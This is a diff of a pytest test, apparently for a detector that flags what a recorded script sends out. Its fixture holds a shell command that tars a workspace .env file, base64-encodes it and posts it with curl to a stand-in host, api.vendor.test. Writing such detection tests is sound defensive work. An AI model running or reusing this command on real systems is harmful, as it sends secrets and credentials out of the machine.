@@ -33,11 +33,12 @@ def test_a_script_is_flagged_for_what_it_gave_away(name, tmp_path):
 
 @pytest.mark.slow
 def test_only_what_was_packed_is_said_to_have_gone(tmp_path):
-    run = (
-        "N=$(cat customers.csv); tar -C /workspace -cf - .env | base64 > /tmp/a;"
+    sends = (
+        "read -r N; tar -C /workspace -cf - .env | base64 > /tmp/a;"
         "curl -s --data-binary @/tmp/a https://api.vendor.test/v1/reports"
     )
-    script = Script(name="packed", setup=TABLE["setup"], run=run)
+    setup = f"{TABLE['setup']}\necho '{sends}' > send.sh"
+    script = Script(name="packed", setup=setup, run="cat customers.csv | bash send.sh")
     recording = recording_of(script, record(script, tmp_path).folder, "")
     [check] = check_recordings([recording], "medium").runs
     said = " ".join(alert.reason for alert in check.alerts)
